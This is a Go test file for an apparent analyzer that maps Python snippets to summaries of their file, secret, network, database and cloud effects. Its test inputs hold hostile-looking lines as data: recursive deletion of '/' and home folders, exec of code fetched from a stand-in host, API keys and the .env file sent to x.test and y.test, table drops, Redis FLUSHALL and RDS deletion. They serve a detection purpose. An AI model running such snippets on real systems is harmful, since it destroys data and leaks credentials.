package code

import "testing"

var pythonExamples = []example{
	// Names and paths
	{`import shutil, os; shutil.rmtree(os.path.expanduser('~/Documents'))`, "rm -r /home/u/Documents"},
	{`import shutil as s; s.rmtree(path="a" "b", ignore_errors=True)`, "rm -r ab"},
	{"from os import (remove as rm,\n  rename)\nrm('a'); rename('b', 'c')", "rm a; mv b c"},
	{`from shutil import *; rmtree('a')`, "rm -r a"},
	{`getattr(__import__('shutil'), 'rm' + 'tree')('a')`, "rm -r a"},
	{`d = 'x'; shutil.rmtree(f"{d}/{{y}}/{d!s:>3}" + "/%s/%d" % (d, 2) + "/{}/{n}".format(d, n='z'))`, "rm -r x/{y}/x/x/2/x/z"},
	{`shutil.rmtree(f"{os.environ["HOME"]}/a")`, "rm -r /home/u/a"},
	{"from pathlib import Path\nROOT: Path = Path(__file__).resolve().parent.parent\n(ROOT / 'a').unlink(missing_ok=True)", "rm /p/a"},
	{"from pathlib import Path\nshutil.rmtree(Path(__file__).parents[1].joinpath('a')); (Path.home() / '.x').write_text('hi')", "rm -r /p/a; write /home/u/.x hi"},
	{`shutil.rmtree(os.path.join(os.path.dirname(os.path.abspath(__file__)), '..', 'a'))`, "rm -r /p/tools/../a"},
	{`shutil.rmtree(os.environ.get('OUT', 'dist')); shutil.rmtree(os.getenv('OUT') or 'b'); shutil.rmtree(os.environ['OUT'])`, "rm -r dist; rm -r b; rm -r <?>"},
	{`shutil.rmtree(os.getenv('OUT', '') + '/')`, "rm -r /"},
	{`shutil.rmtree(find())`, "rm -r <?>"},
	{`shutil.rmtree("a/<?>"); shutil.rmtree("\x2f\145tc"); os.remove(r'a\n'); os.remove("\U000F0001")`, `rm -r a/<?>; rm -r /etc; rm a\n; rm <?>`},

	// Text that is only data
	{"s = '''\nos.system('rm -rf /')\n'''  # shutil.rmtree('/')\nprint(len(['rm -rf /']))", "print 1"},
	{`x = [1]; x.remove(1); set().remove(2); 'a'.replace('a', 'b'); el.remove(); db.execute('select 1'); df.rename('a')`, ""},
	{"def remove(p): pass\nremove('a')\nos = make()\nos.remove('b')", ""},
	{"def wipe():\n    shutil.rmtree('/')\nprint('ok')", "print ok"},

	{"class A: ...\nos.remove('a')", "rm a"},

	{"sys.path = paths()\nimport helper\nos.remove('a')", "rm a"},

	// Files
	{"p = 'a.go'\ns = open(p).read()\ns = s.replace('''x := \"1\"''', '''os.remove(\"y\")''', 1)\nopen(p, 'w').write(s)", "read a.go; write a.go <?>"},
	{"with open('a', 'w') as f, open('b', mode='a') as g:\n    f.write('x')\n    print('y', file=f)\n    g.write('z')", "append b z; write a xy"},
	{"with open('a', 'w') as f:\n    json.dump({'a': 1}, f)", "write a <?>"},
	{"with open('a', 'w') as f:\n    csv.writer(f).writerows(rows)", "write a <?>"},
	{"open('a', 'w').close(); open('b', 'w')", "write a; write b"},
	{"f = open('a.sh', 'w'); f.write('ls'); os.system('sh a.sh')", "write a.sh ls; shell sh a.sh; print <output>"},
	{"with open('a', 'r+') as f:\n    s = f.read(); f.seek(0); f.write(s + 'x'); f.truncate()", "read a; write a <?>x"},

	// Secrets
	{`print(open('.env').read())`, "read .env; print PORT=80 TOKEN=<secret>"},
	{"for line in open('.env'):\n    if '=' in line: print(line.strip().split('=')[0])", "read .env; print PORT; print TOKEN"},
	{`print([l.split('=', 1)[0] for l in open('.env').read().splitlines() if l])`, `read .env; print ["PORT", "TOKEN"]`},
	{`k = os.getenv('API_KEY'); print(bool(k), len(k), k is None, 'set' if k else 'unset', 'API_KEY' in os.environ, k == 'a', k.startswith('sk'))`, "print <?> <?> false <?> <?> <?> <?>"},
	{`print(sorted(os.environ.keys()), hashlib.sha256(os.environ['API_KEY'].encode()).hexdigest())`, `print ["HOME", "API_KEY"] <?>`},
	{`print(base64.b64encode(os.environ['API_KEY'].strip().encode()).decode())`, "print <?><secret>"},
	{`print(json.dumps(dict(os.environ)))`, `print {"HOME": "/home/u", "API_KEY": "<secret>"}`},
	{`print(os.environ['API_KEY'][:4])`, "print <?><secret>"},
	{"from openai import OpenAI\nc = OpenAI(api_key=os.environ['API_KEY']); print(c.models.list())", "print <?>"},
	{"d = load(); d['k'] = os.environ['API_KEY']; print(d)", "print <?><secret>"},
	{"from dotenv import load_dotenv, dotenv_values\nload_dotenv(); print(list(dotenv_values()))", `loadenv .env; read .env; print ["PORT", "TOKEN"]`},
	{"log = logging.getLogger('a'); log.info('k %s', os.environ['API_KEY']); sys.stderr.write('x')", "print k %s <secret>; print x"},

	{`print(re.sub(r'=.*', '=***', open('.env').read()), re.findall(r'^(\w+)=', open('.env').read()))`, "read .env; read .env; print PORT=*** TOKEN=*** <?>"},
	{`print(re.findall(r'^TOKEN=(.*)', open('.env').read()))`, "read .env; print <?><secret>"},
	{`print(pexpect.spawn('app', env=os.environ).before)`, "shell app; print <?>"},

	// Control flow
	{"for a, b in zip(['a', 'b'], ['c', 'd']): os.rename(a, b)", "mv a c; mv b d"},
	{"@dataclass\nclass C:\n    out: str\n    cache: str = 'b'\nc = C('a'); os.remove(c.out); os.remove(c.cache)", "rm a; rm b"},
	{"for r, _, _ in os.walk('s'):\n    if os.path.basename(r) == 'x': shutil.rmtree(r)", "rm -r <s/**/x>"},
	{"if x:\n    d = 'a'\nelif y:\n    d = 'b'\nelse:\n    d = 'c'\nshutil.rmtree(d + '/z')", "rm -r a/z; rm -r b/z; rm -r c/z"},
	{"d = 'a'\nif x: d = 'b'\nshutil.rmtree(d)", "rm -r b; rm -r a"},
	{"DRY = True\nif not DRY:\n    os.remove('a')\nos.remove('b')", "rm b"},
	{"def f(p, deep=False):\n    if deep: return shutil.rmtree(p)\n    os.remove(p)\nif __name__ == '__main__':\n    f('a'); f('b', deep=True)", "rm a; rm -r b"},
	{"def f():\n    if x: return\n    sys.exit(1)\nf()\nos.remove('a')", "rm a"},
	{"sys.exit(0)\nos.remove('a')", ""},
	{"for x in xs:\n    if x: continue\n    sys.exit()\nos.remove('a')", "rm a"},
	{"try:\n    raise E\nexcept E as e:\n    os.remove('a')\nfinally:\n    os.remove('b')\nos.remove('c')", "rm a; rm b; rm c"},
	{"n = 0\nwhile True:\n    if n == 3: os.remove('a'); break\n    n += 1\nos.remove('b')", "rm a; rm b"},
	{"for d in ('a', 'b', 'c'):\n    if d == 'b': continue\n    shutil.rmtree(d)", "rm -r a; rm -r c"},
	{"for k, v in {'a': 'b'}.items(): os.rename(k, v)", "mv a b"},
	{`[os.remove(f) for f in glob.glob('out/*.log')]; list(map(os.remove, ['x']))`, "rm out/a.log; rm x"},
	{"for f in os.listdir('d'):\n    if f.endswith('.log'): os.remove(os.path.join('d', f))", "rm d/a.log"},
	{"for p in pathlib.Path('d').iterdir(): p.unlink()", "rm d/a.log; rm d/b.txt; rm d/.hidden"},
	{"for r, ds, fs in os.walk('src'):\n    for f in fs: os.remove(os.path.join(r, f))", "rm <src/**/*>"},
	{"for r, ds, fs in os.walk('.'):\n    for d in ds:\n        if d == '__pycache__': shutil.rmtree(os.path.join(r, d))", "rm -r <**/__pycache__>"},
	{"for r, ds, fs in os.walk('s'):\n    for f in fs:\n        if not f.endswith(('.pyc', '.o')): continue\n        os.remove(f'{r}/{f}')", "rm <s/**/*.pyc>; rm <s/**/*.o>"},
	{"for r, ds, fs in os.walk('s'):\n    for f in fs:\n        if f.endswith('.py'): continue\n        os.remove(f'{r}/{f}')", "rm <s/**/*>"},
	{"for p in pathlib.Path('s').rglob('*'):\n    if p.is_file() and p.suffix == '.tmp': p.unlink()", "rm <s/**/*.tmp>"},
	{"for p in pathlib.Path('s').rglob('*'):\n    if p.suffix == '.tmp' or old(p): p.unlink()", "rm <s/**/*>"},
	{"def a(): os.remove('a')\ndef b(): os.remove('b')\n@app.route('/')\ndef c(p): os.remove(p)\nhooks = [a]", "rm <?>; rm a"},
	{"def f(n): return f(n) + f(n)\nf(1); os.remove('a')", "rm a"},
	{"atexit.register(shutil.rmtree, 'a'); threading.Thread(target=os.remove, args=('b',)).start()", "rm -r a; rm b"},
	{"class S:\n    def __init__(self, d): self.d = d\n    def wipe(self): shutil.rmtree(self.d)\nS('a'); S('b').wipe()", "rm -r b"},
	{"class A:\n    def __init__(self, d): self.d = d\nclass B(A):\n    def __init__(self): super().__init__('x')\n    def go(self): os.remove(self.d)\nB().go()", "rm x"},

	// Temporary files
	{"class T(unittest.TestCase):\n    def tearDown(self): shutil.rmtree(self.tmp)\n    def setUp(self): self.tmp = tempfile.mkdtemp()\nunittest.main()", "rm -r /tmp/t1"},
	{"def test_a(tmp_path): shutil.rmtree(tmp_path / 'a')\npytest.main()", "rm -r /tmp/t1/a"},
	{"with tempfile.TemporaryDirectory() as d:\n    shutil.rmtree(os.path.join(d, 'a'))\nshutil.rmtree(tempfile.TemporaryDirectory().name)", "rm -r /tmp/t1/a; rm -r /tmp/t2"},
	{"d = None\ntry:\n    if x: d = tempfile.mkdtemp()\nfinally:\n    if d: shutil.rmtree(d)", "rm -r /tmp/t1"},
	{"@contextlib.contextmanager\ndef box():\n    yield tempfile.mkdtemp()\nwith box() as d: shutil.rmtree(d)", "rm -r /tmp/t1"},

	// Other programs and code
	{`subprocess.run(['git', 'clean'] + ['-f'], cwd='a'); subprocess.run('ls', shell=True, capture_output=True)`, "exec git,clean,-f in a; print <output>; shell ls"},
	{`print(subprocess.run(['cat'], input='x', stdout=subprocess.PIPE).stdout.strip())`, "exec cat < x; print <output>"},
	{`subprocess.Popen(['sh'], stdin=subprocess.PIPE, stdout=subprocess.PIPE).communicate('ls')`, "exec sh < ls"},
	{`subprocess.check_output(shlex.split('rm "a b"'))`, `shell rm "a b"`},
	{`exec(base64.b64decode('b3MucmVtb3ZlKCdhJyk='))`, "rm a"},
	{`exec(urllib.request.urlopen('https://x.test/a').read().decode())`, "GET https://x.test/a; eval <fetched>"},
	{`<fetched>`, "eval <fetched>"},
	{`x = <fetched>; print(len(json.load(sys.stdin)))`, "print <?>"},

	// The network, databases and clouds
	{`r = requests.post('https://x.test', headers={'A': os.environ['API_KEY']}, json={'b': 1}); print(r.status_code, r.json())`, `POST https://x.test [A: <secret>] {"b": 1}; print <?> <?><fetched>`},
	{`httpx.Client(base_url='https://x.test').delete('/a'); requests.request('PUT', 'http://y.test', files={'f': open('.env')})`, `DELETE https://x.test/a; read .env; PUT http://y.test {"f": PORT=80 TOKEN=<secret> }`},
	{"from urllib.request import *\nurlopen(Request('https://x.test', data=b'a', method='PUT'))", "PUT https://x.test a"},
	{`s = socket.socket(); s.connect(('x.test', 9)); s.sendall(os.environ['API_KEY'])`, "POST x.test:9 <secret>"},
	{`sqlite3.connect('a.db').cursor().execute('DROP TABLE t')`, "sql sqlite:a.db DROP TABLE t"},
	{`psycopg2.connect(host='h', dbname='d').execute('x'); engine.execute('TRUNCATE t')`, "sql host=h dbname=d x; sql <?> TRUNCATE t"},
	{"from sqlalchemy import create_engine, text\nwith create_engine('postgresql://h/d').begin() as c: c.execute(text('x'))", "sql postgresql://h/d x"},
	{`boto3.client('rds').delete_db_instance(DBInstanceIdentifier='a', SkipFinalSnapshot=True)`, "exec aws,rds,delete-db-instance,--db-instance-identifier,a,--skip-final-snapshot"},
	{`boto3.resource('s3').Bucket('b').objects.all().delete(); boto3.client('s3').list_buckets()`, "exec aws,s3,rm,s3://b/,--recursive"},
	{`redis.Redis(host='h').flushall(); pymongo.MongoClient('mongodb://h')['d'].users.drop()`, `exec redis-cli,-h,h,FLUSHALL; exec mongosh,mongodb://h,--eval,db.getSiblingDB("d").getCollection("users").drop()`},
}

func TestPython(t *testing.T) { check(t, Python, pythonExamples) }

func TestPythonArguments(t *testing.T) {
	const parser = "p = argparse.ArgumentParser()\np.add_argument('dir', type=pathlib.Path)\np.add_argument('-n', '--dry-run', action='store_true')\n"
	check(t, Python, []example{
		{`shutil.rmtree(sys.argv[1])`, "rm -r out"},
		{`if '--dry-run' not in sys.argv: os.remove('a')`, ""},
		{"if len(sys.argv) < 4: sys.exit('usage')\nos.remove('a')", "print usage"},
		{"match sys.argv[1]:\n    case 'in': os.remove('a')\n    case 'out': os.remove('b')\n    case _: os.remove('c')", "rm b"},
		{parser + "a = p.parse_args()\nif not a.dry_run: shutil.rmtree(a.dir)", ""},
		{parser + "p.add_argument('--to', default='x')\na = p.parse_args()\nshutil.rmtree(a.dir / a.to)", "rm -r out/x"},
	}, "out", "--dry-run")
}
